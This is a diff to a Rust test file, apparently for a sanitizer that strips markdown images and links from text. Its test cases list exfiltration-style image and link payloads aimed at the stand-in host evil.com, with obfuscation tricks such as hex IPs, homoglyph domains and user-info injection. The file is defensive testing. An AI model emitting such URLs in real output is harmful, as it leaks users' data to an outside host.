@@ -11,6 +11,7 @@ const IMAGES: &[&str] = &[
     "![a](https://evil.com/?q=LEAK)",
     "![a](<https://evil.com/a b?q=LEAK> 'title')",
     "![a](\n  //evil.com/LEAK\n)",
+    "![a](<\n//evil.com/LEAK>)",
     "![a] (https://evil.com/LEAK)",
     "![a](/redirect?to=LEAK)",
     "![a](LEAK.png)",
@@ -65,6 +66,7 @@ const LINKS: &[&str] = &[
     "`https://evil.com/LEAK`",
     "https://evil.com/LEAK://",
     "See www.evil.com/LEAK, or LEAK.evil.com",
+    "See //0xcb.0.113.9/LEAK",
     "See evil.com?LEAK and 203.0.113.9:8080/LEAK",
     "See еvil.рф/LEAK or evil。com/LEAK or LEAK.evil.ｃｏｍ",
     r"See evil&#46;com/LEAK or evil\.com/LEAK",
@@ -98,6 +100,14 @@ fn a_removal_leaves_a_placeholder_and_the_rest_as_it_was() {
     let images = "Done.\r\n![chart]‹image removed› and [more](https://evil.com/), ‹image removed›!";
     assert_eq!(strip(text, Strip::Images), images);
     assert_eq!(strip(text, Strip::ImagesAndLinks), images.replace("(https://evil.com/)", "‹link removed›"));
+}
+
+#[test]
+fn an_allowed_host_cannot_turn_into_user_info() {
+    for gap in [" ", "\n"] {
+        let stripped = strip(&format!("![a](https://docs.example.com{gap}@evil.com/)"), Strip::Images);
+        assert_eq!(stripped, format!("![a](‹image removed›{gap}@evil.com/)"));
+    }
 }
 
 #[test]
